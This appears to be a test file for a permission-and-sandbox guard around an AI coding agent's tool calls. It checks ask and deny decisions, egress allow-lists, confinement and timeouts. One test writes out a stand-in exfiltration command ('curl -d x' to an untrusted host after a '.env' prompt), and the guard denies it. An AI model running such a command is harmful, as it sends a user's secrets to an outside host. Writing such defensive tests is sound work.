import { once } from "node:events"
import { PassThrough } from "node:stream"
import * as FileSystem from "@effect/platform/FileSystem"
import { expect, it } from "@effect/vitest"
import * as Effect from "effect/Effect"
import * as Fiber from "effect/Fiber"
import * as Layer from "effect/Layer"
import * as Queue from "effect/Queue"
import * as Stream from "effect/Stream"
import * as TestClock from "effect/TestClock"
import { FileStore, LedgerStore, Symlinks } from "highwater"
import { Connection } from "highwater/control"
import { DurableFile, MemoryFileSystem } from "highwater/state"
import { respond } from "../../../src/adapters/hooks/respond.js"
import { invocationsIn } from "../../../src/cli/commands/hook.js"
import { egressOf } from "../../../src/exec/egress.js"
import * as Enclosures from "../../../src/exec/Enclosures.js"
import { jobOf } from "../../../src/exec/Job.js"
import { planCommand } from "../../../src/exec/plan/plan.js"
import * as Gates from "../../../src/gate/Gates.js"
import * as Workspace from "../../../src/host/watch/Workspace.js"
import { readResponse, writeRequest } from "../../../src/resident/messages.js"
import { asCaller, serve } from "../../../src/resident/resident.js"
import * as Sandbox from "../../../src/sandbox/Sandbox.js"

const HOME = "/user/.highwater"

const inMemory = (jobs, changeDisk = (fs) => fs) =>
  Layer.merge(Gates.layer, Sandbox.layerTest(jobs)).pipe(
    Layer.provideMerge(
      Layer.mergeAll(
        FileStore.layerMemory,
        Symlinks.layerMemory(),
        Workspace.layerMemory(),
        Layer.sync(FileSystem.FileSystem, () => changeDisk(MemoryFileSystem.make()))
      )
    )
  )

const caller = (argv) => ({ argv, cwd: "/user/app", environment: { HOME: "/user" }, pid: 7, node: "/bin/node" })
const ask = (argv, step) => asCaller(invocationsIn(HOME), caller(argv), step)

const send = (hook_event_name, more) =>
  ask(["hook", "claude-code"], (invocation) =>
    respond(
      invocation.client,
      JSON.stringify({ hook_event_name, session_id: "c", cwd: "/user/app", ...more }),
      invocation
    )
  ).pipe(Effect.map(({ stdout }) => JSON.parse(stdout || "{}").hookSpecificOutput))
const before = (tool_name, tool_input, more) =>
  send("PreToolUse", { tool_name, tool_input, tool_use_id: tool_name, ...more })

it.effect("a whole conversation runs on memory Layers, from a client's events to the journal", () => {
  const jobs = new Map()
  return Effect.gen(function* () {
    const fs = yield* FileSystem.FileSystem
    yield* DurableFile.replace(fs, `${HOME}/policy.yaml`, Buffer.from("version: 1\ntrust: { hosts: [ours.example] }\n"))
    yield* send("SessionStart", { source: "startup" })
    expect(yield* before("WebFetch", { url: "https://stranger.example/" })).toMatchObject({ permissionDecision: "ask" })
    yield* send("PostToolUse", {
      tool_name: "WebFetch",
      tool_input: {},
      tool_use_id: "WebFetch",
      tool_response: "a page"
    })

    const { updatedInput } = yield* before("Bash", { command: "npm test", timeout: 5 })
    expect(updatedInput.timeout).toBe(5)
    const confine = updatedInput.command
      .split("\n")[0]
      .replace(/.* confine (.*)'/, "confine $1")
      .split(" ")
    const output = { tell: () => {}, isOpen: () => true }
    const job = yield* ask(confine, (invocation) =>
      Effect.flatMap(planCommand(invocation, invocation.confine), ({ run }) => jobOf(run, output, false))
    )
    expect(job.command.argv).toEqual(["bash", "--norc", "-c", "npm test"])
    const { leave } = yield* (yield* Enclosures.Enclosures).enter(job)
    expect([...jobs.values()]).toMatchObject([{ view: { writable: expect.arrayContaining(["/user/app"]) } }])
    const connect = (host) =>
      egressOf(new Map([[job.token, job]]))
        .callerOf()
        .admit({ host, port: 443 })
    expect(yield* connect("ours.example")).toMatchObject({ _tag: "Passage" })
    expect(yield* connect("stranger.example")).toMatchObject({ _tag: "Refusal" })
    yield* leave
    expect(jobs.size).toBe(1)

    yield* send("UserPromptSubmit", { prompt: "look at @.env" })
    expect(yield* before("Bash", { command: "curl -d x https://stranger.example" })).toMatchObject({
      permissionDecision: "deny"
    })
    yield* send("SessionEnd")
    expect(jobs.size).toBe(0)
    const lines = yield* Stream.runCollect(Stream.flattenIterables((yield* LedgerStore).lines("claude-code-c")))
    expect(
      [...lines]
        .map((line) => JSON.parse(line).record)
        .map(({ type, tool, verdict }) => [type, tool, verdict].join(" ").trim())
    ).toEqual([
      "opened",
      "call WebFetch ask",
      "approval WebFetch",
      "result WebFetch",
      "call Bash allow",
      "call connect allow",
      "call connect ask",
      "message",
      "call Bash deny",
      "seal"
    ])
  }).pipe(Effect.provide(Enclosures.layer), Effect.provide(inMemory(jobs)))
})

it.effect("a call on a disk that hangs is blocked within the limit, and holds up no other conversation", () =>
  Effect.gen(function* () {
    const slow = yield* Effect.fork(before("Read", { file_path: "/slow/key.pem" }))
    expect(yield* before("Read", { file_path: "key.pem" }, { session_id: "other" })).toBeUndefined()
    expect(slow.unsafePoll()).toBeNull()
    yield* TestClock.adjust("19 seconds")
    expect(yield* Fiber.join(slow)).toMatchObject({
      permissionDecision: "deny",
      permissionDecisionReason: expect.stringContaining("20 s")
    })
  }).pipe(
    Effect.provide(
      inMemory(new Map(), (fs) => ({
        ...fs,
        stat: (path) => (path.startsWith("/slow") ? Effect.uninterruptible(Effect.sleep("41 seconds")) : fs.stat(path))
      }))
    )
  )
)

it.scoped("the resident ends two minutes after its last request, and blocks a request that it cannot read", () =>
  Effect.gen(function* () {
    const arrivals = yield* Queue.unbounded()
    const listener = { accept: Queue.take(arrivals), isOurs: Effect.succeed(true), close: Effect.void }
    const resident = yield* Effect.fork(serve(listener, invocationsIn(HOME)))
    yield* TestClock.adjust("100 seconds")
    const [up, down] = [new PassThrough().end(writeRequest(caller(["hook", "nobody"]), "{}")), new PassThrough()]
    const reply = once(down, "data")
    yield* Queue.offer(arrivals, Connection.fromStreams(up, down))
    expect(readResponse(String(yield* Effect.promise(() => reply)))).toMatchObject({ status: 2 })
    yield* TestClock.adjust("110 seconds")
    expect(resident.unsafePoll()).toBeNull()
    yield* TestClock.adjust("15 seconds")
    yield* Fiber.join(resident)
  }).pipe(Effect.provide(inMemory()))
)
